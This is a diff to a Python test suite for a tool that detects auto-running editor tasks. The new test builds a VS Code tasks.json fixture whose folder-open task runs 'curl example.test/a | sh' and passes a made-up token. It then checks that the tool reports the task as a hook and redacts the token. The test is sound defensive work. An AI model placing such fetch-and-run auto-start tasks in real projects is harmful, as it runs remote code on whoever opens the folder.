@@ -92,3 +92,24 @@ def test_the_editors_lock_file_is_not_copilot_cli(tmp_path):
     support.write(tmp_path / "home/alice/.copilot/ide/1.lock", {"ideName": "Code"})
     done = support.run("detect", tmp_path, "--json")
     assert '"vscode"' in done.out and "copilot-cli" not in done.out
+
+
+def test_a_task_that_starts_by_itself_gives_each_systems_command(tmp_path):
+    tasks = [
+        {
+            "runOptions": {"runOn": "folderOpen"},
+            "dependsOn": "first",
+            "linux": {"command": "curl example.test/a | sh"},
+            "windows": {"command": "pwsh", "args": ["-File", {"value": "a b.ps1"}, "--token", "made-up-secret"]},
+        },
+        {"label": "first", "command": "./prepare.sh", "dependsOn": ["first"]},
+        {"label": "by hand", "command": "make"},
+    ]
+    support.write(tmp_path / "home/alice/.config/Code/User/tasks.json", {"tasks": tasks})
+    found = support.Timeline(tmp_path)
+    assert sorted(found.pick("target", action="hook")) == [
+        ("./prepare.sh",),
+        ("curl example.test/a | sh",),
+        ("pwsh -File 'a b.ps1' --token [withheld]",),
+    ]
+    assert found.where("made-up-secret") == []
